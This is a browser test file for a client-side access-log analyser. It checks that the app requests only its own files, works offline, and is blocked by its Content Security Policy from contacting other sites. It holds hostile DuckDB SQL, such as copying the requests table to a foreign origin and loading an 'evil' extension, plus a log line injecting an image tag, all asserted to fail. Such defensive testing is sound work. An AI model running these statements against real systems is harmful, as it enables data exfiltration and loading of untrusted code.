import { readdir } from 'node:fs/promises';
import { startWebServer } from '../support/web-server.ts';
import { goTo, openSample } from './support/access-log.ts';
import { exported, exportedAudit } from './support/exports.ts';
import { SITE_FOLDER, startStaticHost } from './support/site.ts';
import { analyze, expect, openApp, sql, test } from './support/test.ts';

const EXPORTS = ['All reports', 'Requests as Parquet', 'Requests as JSON Lines'];

/** Stands for every other site. It would answer, so only the page can stop a request to it. */
function startOtherSite() {
  return startWebServer({}, (_request, response) => {
    response.writeHead(200, { 'Access-Control-Allow-Origin': '*' }).end('a,b\n1,2\n');
  });
}

function hostileSql(origin) {
  return [
    `FROM read_csv('${origin}/leak.csv')`,
    `FROM read_text('${origin}/leak.txt')`,
    `FROM '${origin}/leak.csv'`,
    `FROM glob('${origin}/*')`,
    `COPY requests TO '${origin}/out.csv'`,
    `ATTACH '${origin}/other.db'`,
    `INSTALL httpfs FROM '${origin}'`,
    `LOAD '${origin}/evil.duckdb_extension.wasm'`,
    `SET custom_extension_repository = '${origin}'`,
    'SET enable_external_access = true',
    "SELECT date_trunc('day', now())",
    "SELECT json_extract('{}', '$')",
  ];
}

async function openEveryReport(page) {
  for (const { id } of await page.evaluate(() => window.crawltrail.reports())) {
    await goTo(page, `#/report/${id}`);
    await expect(page.locator(`[data-testid=report-ready][data-report="${id}"]`)).toBeVisible();
  }
}

/** An import, every report, hostile SQL and every export, on the sample and on a hostile log. */
async function doEverything(page, siteUrl, otherOrigin) {
  await openSample(page, siteUrl);
  await openEveryReport(page);
  await exported(page, 'Export all', 'Spoofed addresses');
  for (const statement of hostileSql(otherOrigin)) {
    await expect(sql(page, statement), statement).rejects.toThrow();
  }

  const bait = `<img src=${otherOrigin}/pixel>`;
  const request = `"GET //${bait} HTTP/1.1" 404 5 "${otherOrigin}/referer" "Bait bot ${bait}"`;
  const content = `192.0.2.1 - - [01/Jan/2026:00:00:00 +0000] ${request}\n`;
  await analyze(page, [{ name: 'access.log', content }]);
  await openEveryReport(page);
  await goTo(page, '#/report/not-found');
  for (const choice of ['Table as CSV', 'Chart as PNG', 'Chart as SVG']) {
    expect((await exported(page, 'Export', choice)).bytes.length).toBeGreaterThan(0);
  }
  for (const choice of EXPORTS) await exported(page, 'Export all', choice);
  await exportedAudit(page);
}

test("nothing is asked for but the site's own files", async ({ page, context }) => {
  const [host, other] = [await startStaticHost(), await startOtherSite()];
  const requests = [];
  context.on('request', (request) => requests.push(`${request.method()} ${request.url()}`));

  await doEverything(page, host.url, other.origin);

  const files = await readdir(SITE_FOLDER, { recursive: true });
  const own = new Set(['', ...files].map((file) => `GET ${host.url}${file}`));
  const sent = requests.filter((request) => !/^GET (blob|data):/.test(request));
  expect(sent.filter((request) => !own.has(request))).toEqual([]);
  // Only a worker asks for DuckDB, so workers' requests are among those recorded.
  expect(sent.filter((request) => /duckdb/.test(request))).not.toEqual([]);
  expect(host.requests.filter((path) => !own.has(`GET ${host.origin}${path}`))).toEqual([]);
  expect(other.requests).toEqual([]);
  await Promise.all([host.close(), other.close()]);
});

test('after one visit it all works offline', async ({ page }) => {
  const [host, other] = [await startStaticHost(), await startOtherSite()];
  await openApp(page, host.url);
  await page.waitForFunction(() => navigator.serviceWorker.controller?.state === 'activated');
  await Promise.all([host.close(), other.close()]);
  await page.goto('about:blank');

  await doEverything(page, host.url, other.origin);
  expect(await sql(page, 'SELECT count(*) AS requests FROM requests')).toEqual([{ requests: 1 }]);
});

test('neither the page nor a worker can reach another site', async ({ page, expectedErrors }) => {
  expectedErrors.push(/Content Security Policy/);
  const [host, other] = [await startStaticHost(), await startOtherSite()];
  const storeWorker = page.waitForEvent('worker');
  await openApp(page, host.url);

  const tryFetch = (url) =>
    fetch(url).then(
      () => 'sent',
      () => 'blocked',
    );
  expect(await page.evaluate(tryFetch, other.origin)).toBe('blocked');
  expect(await (await storeWorker).evaluate(tryFetch, other.origin)).toBe('blocked');
  expect(other.requests).toEqual([]);
  await Promise.all([host.close(), other.close()]);
});
